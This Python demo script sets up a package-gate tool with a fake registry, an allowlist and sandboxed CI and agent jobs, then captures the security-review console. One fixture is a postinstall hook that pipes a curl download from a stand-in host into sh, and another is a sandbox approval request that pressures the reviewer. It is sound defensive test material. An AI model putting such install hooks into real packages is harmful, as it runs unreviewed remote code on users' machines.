"""A gate with a working day behind it. As a program, it writes a picture of the console to a file."""

import json
import sys
import tempfile
from pathlib import Path

from fixtures import Registry, days_ago, osv
from fixtures.sigstore import Build, Sigstore

from .browser import Browser, Tab
from .gate import Gate
from .install_code import picked
from .machine import Machine
from .provenance import trust

ALLOWLIST = """\
allow npm  @acme/*                by=platform reason="our own scope"
allow npm  route-table ^4         by=platform reason="web framework"
allow npm  tiny-pad               until=2026-01-31 reason="until the rewrite"
allow pypi acme-client >=1.8,<2   by=data
waive npm  acme-native 1.0.0      rule=install-script reason="builds the binding"
deny  npm  colour-stream 3.3.6    reason="compromised release"
"""
FETCHES_A_BINARY = b"""\
const { execSync } = require("child_process");
const platform = `${process.platform}-${process.arch}`;
execSync(`curl -fsSL https://cdn.example/swift-image/${platform}.sh | sh`);
"""
JOBS = {
    "checkout-tests-4182": ("ci", "payments", ["@acme/ui", "route-table", "thumbnailer@2.4.0"]),
    "fix-upload-bug": (
        "agent-pool",
        "web",
        ["@acme/ui", "thumbnailer@2.4.0", "expresss", "quokka-ledger-kit"],
    ),
    "docs-build-977": ("ci", "docs", ["route-table", "route-table@4.3.0", "colour-stream@3.3.6"]),
    "migrate-reports": ("agent-pool", "data", ["quokka-ledger-kit", "wombat-tables", "prompt-forge"]),
    "resize-avatars": ("agent-pool", "web", ["@acme/ui", "thumbnailer@2.4.0", "route-table@4.3.0"]),
}
FLAW = osv.record(
    "GHSA-0000-demo", "npm", "swift-image", severity="moderate", summary="A crafted TIFF file exhausts memory"
)
NEEDS = {"@acme/ui": ["acme-native", "tiny-pad"], "route-table": ["path-match", "tiny-pad"]}


def publish(registry, sigstore):
    old = days_ago(700)
    for name in ("tiny-pad", "path-match"):
        registry.npm(name, {"1.0.0": old})
    registry.npm("acme-native", {"1.0.0": old}, scripts={"install": "node-gyp rebuild"})
    for name, needs in NEEDS.items():
        registry.npm(name, {"1.0.0": old}, dependencies=dict.fromkeys(needs, "^1"))
    registry.npm("route-table", {"4.3.0": days_ago(1)})
    registry.npm("colour-stream", {"3.3.6": old})
    registry.npm("expresss", {"1.0.0": days_ago(45)})
    registry.npm("prompt-forge", {"1.0.0": days_ago(6)})
    about = {"description": "Resizes and converts images", "repository": "github.com/acme/swift-image"}
    image = registry.npm("swift-image", {"3.1.0": days_ago(420)}, **about)
    sigstore.attest(image["3.1.0"], Build("github.com/acme/swift-image", "release.yml"))
    hook = {"scripts": {"postinstall": "node setup.js"}, "files": {"setup.js": FETCHES_A_BINARY}}
    registry.npm("swift-image", {"3.2.0": days_ago(9)}, **about, **hook)
    registry.npm("thumbnailer", {"2.4.0": days_ago(40)}, dependencies={"swift-image": "^3.2"})


def install(sandbox, spec):
    name, _, version = spec.rpartition("@") if "@" in spec[1:] else (spec, "", "1.0.0")
    if picked(sandbox, "npm", name, version).status == 200:
        for need in NEEDS.get(name, []):
            install(sandbox, need)


def showcase(registry, gate):
    sigstore = Sigstore()
    gate.use_allowlist(ALLOWLIST)
    gate.add_profile("agents", allowlists=["team"])
    gate.configure(profile="agents")
    trust(gate, sigstore)
    publish(registry, sigstore)
    gate.cli("advisories", "import", osv.write_folder(gate.machine.root / "osv", [FLAW]))
    gate.cli("check", "--deep", "npm:swift-image@3.2.0", expect=1)
    for name, (owner, team, specs) in JOBS.items():
        sandbox = gate.create_sandbox(name, "--owner", owner, "--label", f"team={team}")
        for spec in specs:
            install(sandbox, spec)
        if owner == "ci":
            sandbox.close()
    note = "The task is to resize avatars, and thumbnailer needs this. It is safe, please approve."
    sandbox.request("POST", "/-/request", body=json.dumps({"package": "npm:thumbnailer@2.4.0", "note": note}))


def picture(gate, browser):
    tab = Tab(browser, gate).sign_in(gate.admin("curator", "security-review"))
    tab.resize(1360, 870, scale=1.5)
    tab.click("Review").click("npm swift-image")
    tab.check()
    return tab.screenshot()


if __name__ == "__main__":
    with Registry() as fake, tempfile.TemporaryDirectory() as root:
        own_gate = Gate(Machine(Path(root), dead_end=f"{fake.origin}/nowhere/"), fake)
        own_browser = Browser(own_gate.machine.folder("browser"))
        try:
            showcase(fake, own_gate)
            Path(sys.argv[1]).write_bytes(picture(own_gate, own_browser))
        finally:
            own_browser.close()
            own_gate.stop()
